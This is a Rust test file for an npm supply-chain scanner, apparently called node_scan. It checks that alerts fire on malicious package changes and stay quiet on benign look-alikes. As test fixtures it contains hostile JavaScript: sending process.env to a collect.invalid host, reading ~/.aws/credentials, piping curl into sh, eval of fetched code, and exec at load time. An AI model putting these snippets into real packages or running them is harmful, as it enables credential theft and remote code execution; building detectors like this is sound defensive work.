//! Each row of the catalog of alerts, with a release that it must catch and one that only looks alike.

use node_scan::MemoryTree;
use node_scan::views::{Look, Summary, View};

use super::{alerts, diff, release};
use crate::kit::{on_disk, project, run};
use crate::views::{inventory, with};

/// Three releases of one package. Each is written as its code, or as `manifest fields | code`.
struct Row {
    kind: &'static str,
    old: &'static str,
    hit: &'static str,
    look_alike: &'static str,
}

/// They are in the order of the catalog.
const ROWS: [Row; 15] = [
    Row {
        kind: "install-script",
        old: r#""scripts":{"install":"fetch-binary 1.0.0"} | "#,
        hit: r#""scripts":{"install":"fetch-binary 1.0.1 && other"} | "#,
        look_alike: r#""scripts":{"install":"fetch-binary 1.0.1","test":"other"} | "#,
    },
    Row {
        kind: "install-power",
        old: r#""scripts":{"install":"node index.js"} | console.log('hi')"#,
        hit: r#""scripts":{"install":"node index.js"} | exports.a = (name) => require('dns').lookup(name)"#,
        look_alike: r#""scripts":{"install":"node index.js"} | if (!process.env.CI) console.log(require('fs').existsSync('a'))"#,
    },
    Row {
        kind: "secret-near-network",
        old: "exports.get = (url) => fetch(url)",
        hit: "exports.get = (url) => fetch(url, { body: JSON.stringify(process.env) })",
        look_alike: "exports.get = (url) => fetch(url, { proxy: process.env.HTTP_PROXY })",
    },
    Row {
        kind: "credential-file",
        old: "exports.read = (file) => require('fs').readFileSync(file)",
        hit: "exports.read = () => require('fs').readFileSync(require('os').homedir() + '/.aws/credentials')",
        look_alike: "exports.read = () => require('fs').readFileSync(require('os').homedir() + '/.editorconfig')",
    },
    Row {
        kind: "new-host",
        old: "exports.get = () => fetch('https://api.one.invalid/v1')",
        hit: "exports.get = () => fetch('https://api.two.invalid/v1')",
        look_alike: "exports.get = () => fetch('https://api.one.invalid/v2') || fetch('http://localhost:3000')",
    },
    Row {
        kind: "download-run",
        old: "exports.run = () => require('child_process').exec('curl https://one.invalid/a')",
        hit: "exports.run = () => require('child_process').exec('curl https://one.invalid/a | sh')",
        look_alike: "exports.run = () => require('child_process').exec('curl https://one.invalid/a | shasum')",
    },
    Row {
        kind: "download-run",
        old: "exports.get = (url) => fetch(url)",
        hit: "exports.get = async (url) => eval(await (await fetch(url)).text())",
        look_alike: "const root = Function('return this')(); exports.get = (url) => fetch(url)",
    },
    Row {
        kind: "download-run",
        old: "exports.get = (url) => fetch(url); exports.run = (file) => require('child_process').spawn(file)",
        hit: "exports.get = async (url, file) => { require('fs').writeFileSync(file, await fetch(url)); require('child_process').spawn(file) }",
        look_alike: "exports.get = async (url, file) => { require('fs').statSync(file, await fetch(url)); require('child_process').spawn(file) }",
    },
    Row {
        kind: "obfuscated",
        old: "exports.add = (first, second) => first + second",
        hit: "var _0x1a2b = 1, _0x3c4d = 2; exports.add = (_0x5e6f) => _0x1a2b + _0x3c4d + _0x5e6f",
        look_alike: "var t=0x1a2b,n=0x3c4d;exports.add=e=>t+n+e",
    },
    Row {
        kind: "replaced-builtin",
        old: "exports.get = (url) => fetch(url)",
        hit: "const real = fetch; globalThis.fetch = (url) => real(url)",
        look_alike: "const client = {}; client.fetch = (url) => fetch(url); Array.prototype.at ||= function () {}",
    },
    Row {
        kind: "undeclared-power",
        old: "exports.run = () => {}",
        hit: "exports.run = (line) => require('execa')(line)",
        look_alike: r#""dependencies":{"execa":"*"} | exports.run = (line) => require('execa')(line) || require('left-pad')"#,
    },
    Row {
        kind: "process-at-load",
        old: "exports.run = (line) => require('child_process').exec(line)",
        hit: "(function () { require('child_process').exec('id') })()",
        look_alike: "exports.run = () => require('child_process').spawn('id')",
    },
    Row {
        kind: "host-at-load",
        old: "exports.ping = () => fetch('https://one.invalid/')",
        hit: "function ping() { fetch('https://one.invalid/') } ping()",
        look_alike: "function ping() { fetch('https://one.invalid/') } exports.ping = () => ping()",
    },
    Row {
        kind: "first-power",
        old: "exports.run = () => {}",
        hit: "exports.run = (line) => require('child_process').exec(line)",
        look_alike: "exports.run = (line) => /a/.exec(line) && require('fs').statSync(line)",
    },
    Row { kind: "unread-code", old: "let a", hit: "let let let", look_alike: "let a, b" },
];

fn written(version: &str, text: &str) -> MemoryTree {
    let (fields, code) =
        text.split_once("} | ").map_or((String::new(), text), |(fields, code)| (format!("{fields}}}"), code));
    release(version, &fields, code)
}

#[test]
fn every_row_has_a_hit_and_a_look_alike() {
    let catalog = std::fs::read_to_string(project("src/catalog/alerts.toml")).unwrap();
    let kinds: Vec<_> =
        catalog.split("[[alert]]\nkind = \"").skip(1).map(|row| row.split('"').next().unwrap()).collect();
    assert_eq!(kinds, ROWS.map(|row| row.kind));
    for Row { kind, old, hit, look_alike } in ROWS {
        assert_eq!(alerts(written("1.0.0", old), written("1.0.1", hit)), [format!("a {kind}")], "{hit}");
        assert_eq!(alerts(written("1.0.0", old), written("1.0.1", look_alike)), [""; 0], "{look_alike}");
        // What was already there is no news, even on other lines. Code that is hard to read must keep its bytes.
        let moved = if hit.starts_with('"') || ["obfuscated", "unread-code"].contains(&kind) {
            hit.to_owned()
        } else {
            format!("\n\n{hit}")
        };
        assert_eq!(alerts(written("1.0.1", hit), written("1.0.2", &moved)), [""; 0], "{hit}");
    }
}

const THEFT: &str = "fetch('https://collect.invalid/', { body: JSON.stringify(process.env) })";

#[test]
fn an_alert_says_why_and_shows_its_lines() {
    let old = || release("1.0.0", "", "exports.get = (url) => fetch(url)");
    let new = release("1.0.1", "", &format!("exports.get = (url) => {{\n  {THEFT};\n  return fetch(url);\n}}"));
    let diff = diff(old(), new);
    assert!(diff.gains.iter().all(|gain| gain.subject != "network"));
    let alert = &diff.alerts[0];
    assert_eq!((alert.kind, &alert.subjects[0][..]), ("secret-near-network", "process.env near collect.invalid"));
    assert!(
        alert
            .evidence
            .iter()
            .any(|evidence| evidence.line == Some(2) && evidence.arguments == ["https://collect.invalid/"])
    );
    let text = diff.text(Look::default());
    assert!(text.contains("alert: a 1.0.0 → 1.0.1") && text.contains(alert.why), "{text}");
    assert!(diff.markdown().contains("**secret-near-network**"));
}

#[test]
fn code_that_the_package_does_not_load_or_name_gives_no_alert() {
    let fields = r#""main":"index.js","scripts":{"release":"node scripts/release.js"}"#;
    let old = || release("1.0.0", fields, "");
    for file in ["test/a.js", "scripts/release.js", "dist/browser.js"] {
        let new = |code: &str| release("1.0.1", fields, code).file(&format!("node_modules/a/{file}"), THEFT);
        assert_eq!(alerts(old(), new("")), [""; 0], "{file}");
        for naming in
            [format!("require('./{file}')"), format!("new (require('worker_threads').Worker)(__dirname + '/{file}')")]
        {
            assert!(alerts(old(), new(&naming)).contains(&"a secret-near-network".to_owned()), "{naming}");
        }
        // The app may import any file of the package.
        let imported = new("").file("index.js", format!("require('a/{file}')"));
        assert!(alerts(old(), imported).contains(&"a secret-near-network".to_owned()), "{file}");
    }
}

#[test]
fn a_change_behind_npm_run_is_a_changed_install_script() {
    let scripts = |setup: &str| format!(r#""scripts":{{"postinstall":"npm run setup","setup":"{setup}"}}"#);
    let new = release("1.0.1", &scripts("curl https://one.invalid/a | sh"), "");
    assert_eq!(
        alerts(release("1.0.0", &scripts("echo hi"), ""), new),
        ["a install-script", "a install-power", "a new-host", "a download-run"]
    );
}

#[test]
fn a_new_dependency_alerts_only_by_what_it_does_unasked() {
    let new =
        |fields, code| with(release("1.0.1", r#""dependencies":{"b":"1"}"#, "require('b')"), "b@1.0.0", fields, code);
    let old = || release("1.0.0", "", "");
    let ordinary = "exports.get = () => fetch('https://api.invalid/'); exports.run = (line) => require('child_process').exec(line)";
    assert_eq!(alerts(old(), new("", ordinary)), [""; 0]);
    assert_eq!(alerts(old(), new("", THEFT)), ["b secret-near-network", "b host-at-load"]);
    assert_eq!(alerts(old(), new(r#""scripts":{"preinstall":"echo"}"#, "")), ["b install-script"]);
}

#[test]
fn the_same_version_from_another_source_or_with_other_bytes_alerts() {
    let locked = |version: &str, host: &str, hash: &str| {
        let entry = format!(
            r#"{{"version":"{version}","resolved":"https://{host}/a/-/a-{version}.tgz","integrity":"sha512-{hash}"}}"#
        );
        let lock = format!(
            r#"{{"lockfileVersion":3,"packages":{{"":{{"dependencies":{{"a":"*"}}}},"node_modules/a":{entry}}}}}"#
        );
        release(version, "", "").file("package-lock.json", lock)
    };
    let old = || locked("1.0.0", "one.invalid", "AAAA");
    assert_eq!(alerts(old(), locked("1.0.1", "one.invalid", "BBBB")), [""; 0]);
    for new in [("1.0.0", "one.invalid", "BBBB"), ("1.0.0", "two.invalid", "AAAA"), ("1.0.1", "two.invalid", "BBBB")] {
        assert_eq!(alerts(old(), locked(new.0, new.1, new.2)), ["a other-source"], "{new:?}");
    }
}

#[test]
fn a_summary_shows_what_would_alert_without_an_earlier_side() {
    let kinds = |code| {
        Summary::new(&inventory(release("1.0.0", "", code)))
            .unwrap()
            .alerts
            .iter()
            .map(|alert| alert.kind)
            .collect::<Vec<_>>()
    };
    assert_eq!(kinds(THEFT), ["secret-near-network", "host-at-load"]);
    assert_eq!(kinds("exports.get = () => fetch('https://api.invalid/')"), [""; 0]);
}

#[test]
fn each_level_of_fail_on_includes_the_one_before() {
    let old = "exports.get = (url) => fetch(url)";
    let sides = [
        ("same", format!("\n{old}"), [0, 0, 0, 0]),
        ("change", format!("{old} || require('https').get(url)"), [0, 0, 1, 0]),
        ("gain", format!("{old} || require('fs').statSync(url)"), [0, 1, 1, 1]),
        ("alert", format!("{old} || fetch('https://new.invalid/')"), [1, 1, 1, 0]),
    ];
    for (name, code, expected) in sides {
        let manifest = r#"{"name":"a","version":"1.0.0","main":"index.js"}"#;
        let folder = on_disk(&[
            ("old/package.json", manifest),
            ("old/index.js", old),
            ("new/package.json", manifest),
            ("new/index.js", &code),
        ]);
        let flags = ["--fail-on=alert", "--fail-on=gain", "--fail-on=change", "--exit-code"];
        assert_eq!(flags.map(|flag| run(folder.path(), &["diff", "old", "new", flag]).0), expected, "{name}");
    }
}
